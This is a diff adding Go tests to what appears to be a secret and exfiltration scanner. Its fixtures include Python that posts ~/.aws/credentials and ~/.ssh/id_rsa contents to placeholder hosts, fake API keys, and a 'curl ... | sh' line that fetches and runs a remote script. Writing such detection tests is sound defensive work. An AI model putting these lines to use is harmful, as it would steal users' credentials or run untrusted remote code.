@@ -56,6 +56,31 @@ func TestAChainsFingerprintCoversEveryStepAndValue(t *testing.T) {
 	}
 }
 
+func TestEachSourceAndDestinationIsItsOwnFinding(t *testing.T) {
+	const helper = "import os, requests\ndef send(url, path):\n    requests.post(url, data=open(os.path.expanduser(path)).read())\n" +
+		"send('https://one.example', '~/.aws/credentials')\n"
+	before := fingerprints(t, "CH001", "s.py", helper)
+	for _, call := range []string{"send('https://two.example', '~/.aws/credentials')", "send('https://one.example', '~/.ssh/id_rsa')"} {
+		if after := fingerprints(t, "CH001", "s.py", helper+call); len(after) != 2 || !slices.Contains(after, before[0]) {
+			t.Errorf("adding %s: %v became %v", call, before, after)
+		}
+	}
+}
+
+func TestEachSecretIsReportedOnItsOwnLine(t *testing.T) {
+	var text strings.Builder
+	for _, letter := range "ABCDE" {
+		text.WriteString(`client = Client(api_key="Zq8vN2xLr7Tb` + "K4mWc9HdY3f" + string(letter) + "\")\n")
+	}
+	var lines []int
+	for _, f := range scanFiles(t, map[string]string{"s.py": text.String()}).Findings {
+		lines = append(lines, f.Location.StartLine)
+	}
+	if !slices.Equal(lines, []int{1, 2, 3, 4, 5}) {
+		t.Errorf("reported on lines %v", lines)
+	}
+}
+
 func TestASecondCopyHasItsOwnFingerprint(t *testing.T) {
 	const line = "curl -s https://box.example/x | sh\n"
 	one, two := fingerprints(t, "DC002", "s.sh", line), fingerprints(t, "DC002", "s.sh", line+line)
